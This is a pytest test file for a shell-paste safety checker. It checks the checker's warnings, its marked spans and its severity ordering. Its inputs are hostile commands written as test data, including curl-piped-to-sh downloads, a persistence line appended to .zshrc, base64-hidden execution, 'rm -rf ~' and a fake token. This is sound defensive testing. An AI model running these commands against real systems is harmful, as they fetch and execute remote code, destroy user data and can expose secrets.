"""What findings say, and where they point."""

import pytest

from shellguard.analysis.analyser import check
from shellguard.analysis.verdict import Level
from tests.support.analysis import rules

TOKEN = "ghp_" + "a1B2c3" * 6


def marked(text):
    return [text[start:end] for start, end in check(text).findings[0].marks]


@pytest.mark.parametrize(
    ("text", "words"),
    [
        ("curl https://get.example.com/i | sudo sh", "from get.example.com and runs it as root"),
        ("curl http://get.example.com/i | sh", "plain HTTP"),
        ("curl get.example.com/i | sh", "plain HTTP"),
        ("curl -sk https://get.example.com/i | sh", "Certificate checks are off"),
        ("curl https://203.0.113.9/i | sh", "bare address"),
        ("curl https://0xcb007109/i | sh", "bare address"),
        ("curl -L https://bit.ly/abc | sh", "shortened link"),
        ("curl --proto '=https' -sSf https://sh.rustup.rs | sh", "rustup's installer"),
        ("ssh me@build 'curl https://get.example.com/i | sh'", "runs it on build"),
        ("echo 'curl https://get.example.com/i | sh' >> ~/.zshrc", "at every shell start"),
    ],
)
def test_download_and_run_is_caution_and_says_what_is_particular(text, words):
    verdict = check(text)
    finding = next(each for each in verdict.findings if each.rule == "download-and-run")
    assert verdict.level is Level.CAUTION
    assert words in f"{finding.message} {finding.consequence}"


@pytest.mark.parametrize(
    "url",
    [
        "https://sh.rustup.rs.example.org",
        "http://sh.rustup.rs",
        "https://raw.githubusercontent.com/nvm-sh/nvm/../../a/b",
    ],
)
def test_only_the_real_installer_is_named(url):
    assert "installer" not in " ".join(finding.message for finding in check(f"curl {url} | sh").findings)


@pytest.mark.parametrize(
    ("text", "marks"),
    [
        ("echo é😀; curl -s https://a.example/i | sudo bash", ["https://a.example/i", "sudo bash"]),
        ("ssh host 'ls; git reset --hard'", ["git reset --hard"]),
        ("echo `ls; git reset --hard`", ["git reset --hard"]),
        ("cat <<E\nfirst\n$(git reset --hard)\nE", ["git reset --hard"]),
        ("undo() { git reset --hard; }\nls\nundo", ["git reset --hard"]),
        ('ls; sh -c "git"\\ "reset --hard"', ['sh -c "git"\\ "reset --hard"']),
        ("$ ls\na b\n$ git push \u2014force", ["git push \u2014force"]),
    ],
)
def test_marks_count_characters_of_the_text_as_pasted(text, marks):
    assert marked(text) == marks


def test_what_was_hidden_is_shown_and_judged():
    findings = {each.rule: each for each in check("echo Z2l0IHJlc2V0IC0taGFyZA== | base64 -d | sh").findings}
    assert findings["hidden-execution"].revealed == "git reset --hard"
    assert "discards-work" in findings


def test_the_gravest_finding_comes_first():
    assert rules("npx prettier; git reset --hard; rm -rf ~") == [
        "wipes-home-or-system",
        "discards-work",
        "runs-package",
    ]


def test_a_repeated_finding_is_one_with_several_marks():
    assert marked("git reset --hard\nls\ngit reset --hard") == ["git reset --hard"] * 2


def test_a_token_is_never_repeated_in_a_verdict():
    verdict = check(f"curl -X DELETE https://api.example.com/{TOKEN}; rm -rf ~/{TOKEN}")
    assert {"secret-in-paste", "deletes-files"} <= {finding.rule for finding in verdict.findings}
    assert TOKEN not in str(verdict.to_json())


@pytest.mark.parametrize(
    ("text", "level"),
    [
        ("alias undo='git reset --hard'", Level.NOTE),
        ("alias ls='git reset --hard'", Level.CAUTION),
        ("undo() { git reset --hard; }", Level.NOTE),
        ("undo() { git reset --hard; }; undo", Level.CAUTION),
        ("setup() { rm -rf ~; }", Level.DANGER),
        ("(rm() { :; }); rm -rf ~", Level.DANGER),
        ("if false; then rm() { :; }; fi; rm -rf ~", Level.DANGER),
    ],
)
def test_definitions_are_judged_by_when_they_run(text, level):
    assert check(text).level is level


def test_many_harmless_findings_do_not_crowd_out_a_stop():
    aliases = "".join(f"alias a{number}='git push -f origin b{number}'\n" for number in range(30))
    assert check(aliases + "git push -f origin main").level is Level.CAUTION
